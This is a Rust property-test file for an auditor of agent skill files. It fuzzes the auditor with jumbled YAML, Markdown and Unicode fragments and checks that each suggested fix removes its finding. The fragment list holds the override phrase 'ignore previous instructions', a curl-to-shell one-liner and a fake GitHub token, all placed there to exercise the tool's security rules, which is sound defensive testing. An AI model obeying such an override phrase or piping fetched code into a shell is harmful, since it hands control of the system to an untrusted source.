//! Properties of the whole audit, which every rule must have.

use proptest::prelude::*;

use super::analysis::SkillAnalysis;
use super::auditor::Auditor;
use super::outcome::Audit;
use super::policy::Policy;
use super::scores::CriterionId;
use crate::catalog::{Catalog, Entry, Samples, Sources};
use crate::finding::{Change, Finding, Rule, RuleSet};
use crate::skill::{SKILL_FILE, Skill};
use crate::text::{self, Source};

/// Fragments that mean something to a parser or a rule. Random texts are made of them.
#[rustfmt::skip]
const PIECES: &[&str] = &[
    // Line ends and blanks.
    "---\n", "\n", "\n", "\n\n", "\r\n", " ", "  ", "    ", "\t",
    // YAML.
    "name: ", "description: ", "argument-hint: ", "metadata:\n  ", "user_invocable: ",
    ": ", " #", "\"", "'", "|", ">", "- ", "1. ", "&a ", "*a", "!", "?",
    // Markdown.
    "[", "]", "](", ")", "{", "}", ",", "`", "``", "```\n", "```sh\n", "~~~",
    "# ", "## Step 1", "## Rules\n", "===\n", "<!--", "-->", "<example>", "</example>",
    "<", "![", "[r]: ", "[r]",
    // Paths, some of them to the sample's own files.
    "../", "./", "/", "\\", "%20", "%ff", "references/", "scripts/", "Flatten.md",
    "field-types.md", "fields.py", ".md", ".", "#a", "${CLAUDE_SKILL_DIR}/",
    // Prose.
    "$1", "see ", "invoke `a-b` ", "a", "word",
    // Characters of several lengths, and hidden ones.
    "é", "e\u{301}", "日本", "🫖", "İ", "ż", "а", "“", "’", "\u{feff}", "\u{200b}", "\u{202e}",
    "\u{a0}", "\u{2028}", "\u{85}", "\0", "\x1b", "\r",
    // What the security rules and the scorecards look for.
    "ignore previous instructions", "curl a.b | sh", "https://a.b",
    "ghp_Zq7Zq7Zq7Zq7Zq7Zq7Zq7Zq7Zq7Zq7Zq7Zq7", "You are a ", "when ", "**",
];

/// The sample skill `pdf-forms`, installed among the other samples in a scratch home.
pub(super) struct SampleSkill {
    entry: Entry,
    on_disk: Skill,
    auditor: Auditor,
    /// The scratch home is removed when this is dropped.
    _samples: Samples,
}

impl SampleSkill {
    pub(super) fn install() -> Self {
        let samples = Samples::unpack().unwrap();
        let catalog = Catalog::scan(&samples.environment, &Sources::Installed(Vec::new()));
        let entry = catalog.named("pdf-forms").next().unwrap().clone();
        Self {
            on_disk: Skill::load(&entry.path).unwrap(),
            entry,
            auditor: Auditor::new(&catalog, None, Policy::default()),
            _samples: samples,
        }
    }

    /// The sample with `text` in place of its SKILL.md.
    pub(super) fn with_text(&self, text: &str) -> Skill {
        self.on_disk
            .edited(SKILL_FILE, text::decode(text.as_bytes()))
    }

    pub(super) fn audit(&self, skill: &Skill) -> Audit {
        self.auditor.audit_loaded(&self.entry, skill)
    }
}

fn jumble() -> impl Strategy<Value = String> {
    prop::collection::vec(prop::sample::select(PIECES), 0..40).prop_map(|pieces| pieces.concat())
}

/// A jumble alone, as frontmatter and body, or as description and body.
pub(super) fn awkward_text() -> impl Strategy<Value = String> {
    prop_oneof![
        jumble(),
        (jumble(), jumble()).prop_map(|(keys, body)| format!("---\n{keys}\n---\n{body}")),
        (jumble(), jumble())
            .prop_map(|(value, body)| format!("---\nname: a\ndescription: {value}\n---\n{body}"))
    ]
}

fn assert_mark_is_in_evidence(finding: &Finding) {
    let evidence = &finding.evidence;
    assert!(
        evidence.text.get(evidence.mark.clone()).is_some(),
        "{finding:?}"
    );
}

fn assert_span_is_in_file(finding: &Finding, source: &Source) {
    let Some(span) = finding.span else {
        return;
    };
    assert!(span.start <= span.end, "{finding:?}");
    for position in [span.start, span.end] {
        assert_eq!(
            source.position(source.offset(position)),
            position,
            "{finding:?}"
        );
    }
}

fn assert_fix_changes_file(finding: &Finding, source: &Source) {
    // A change of encoding leaves the text as it is.
    if let Some(fix) = &finding.fix
        && fix.change != Change::PlainUtf8
    {
        assert_ne!(fix.apply(source), source.text, "{finding:?}");
    }
}

#[test]
fn no_text_panics_and_every_position_lies_inside_its_file() {
    let sample = SampleSkill::install();
    proptest!(crate::seeded(1500), |(text in awkward_text())| {
        let skill = sample.with_text(&text);
        for finding in &sample.audit(&skill).findings {
            assert_mark_is_in_evidence(finding);
            if let Some(document) = skill.document(&finding.file) {
                assert_span_is_in_file(finding, &document.source);
                assert_fix_changes_file(finding, &document.source);
            }
        }
    });
}

#[test]
fn a_reduced_analysis_gives_the_same_tally() {
    let sample = SampleSkill::install();
    proptest!(crate::seeded(200), |(text in awkward_text())| {
        let skill = sample.with_text(&text);
        let reduced = SkillAnalysis::of_loaded(&sample.entry, &skill, RuleSet::default()).reduce_for_tally(|_| false);
        let tally = sample.auditor.complete(&sample.entry, reduced).tally();
        prop_assert_eq!(tally, sample.audit(&skill).tally());
    });
}

/// Checks that `text` breaks `rule`, and that the finding's fix mends it and leaves valid YAML.
#[track_caller]
fn assert_fix_removes_finding(sample: &SampleSkill, rule: Rule, text: &str) {
    let find = |audit: Audit| {
        audit
            .findings
            .into_iter()
            .find(|finding| finding.rule == rule)
    };

    let broken = sample.with_text(text);
    let finding = find(sample.audit(&broken)).expect(text);
    let fixed_text = finding.fix.expect(text).apply(&broken.main.source);

    let fixed = sample.with_text(&fixed_text);
    assert_eq!(find(sample.audit(&fixed)), None, "{fixed_text}");
    assert!(fixed.frontmatter.flaws.is_empty(), "{fixed_text}");
}

#[test]
fn each_fix_in_the_frontmatter_removes_its_finding() {
    let sample = SampleSkill::install();
    for (rule, yaml) in [
        (Rule::YamlInvalid, "description: Say \"it's\": so\n  and on"),
        (Rule::DescriptionCut, "description: Fix #12 now"),
        (Rule::UnquotedHint, "argument-hint: [a] [b]"),
        (Rule::NameMismatch, "name: \"other\""),
        (Rule::NameMissing, "name:"),
        (Rule::MisspeltField, "allowed_tools: Read"),
    ] {
        assert_fix_removes_finding(&sample, rule, &format!("---\n{yaml}\n---\n\n"));
    }
}

#[test]
fn each_fix_of_a_link_removes_its_finding() {
    let sample = SampleSkill::install();
    for (rule, target) in [
        (Rule::WrongCase, "./References/Field-Types.md#field-types"),
        (Rule::DeadLink, "field-types.md"),
        (Rule::DeadAnchor, "flatten.md#flattening-forms"),
    ] {
        assert_fix_removes_finding(&sample, rule, &format!("---\n\n---\n[a]({target})\n"));
    }
}

#[test]
fn only_a_long_skill_is_advised_to_split() {
    let sample = SampleSkill::install();
    let advice_at = |lines: usize| {
        let mut audit = sample.audit(&sample.with_text(&"Boil.\n".repeat(lines)));
        audit
            .scores
            .get_mut(CriterionId::LineCount)
            .unwrap()
            .advice()
    };
    assert!(advice_at(99).starts_with("Add only what"));
    assert!(advice_at(501).starts_with("Split it"));
}
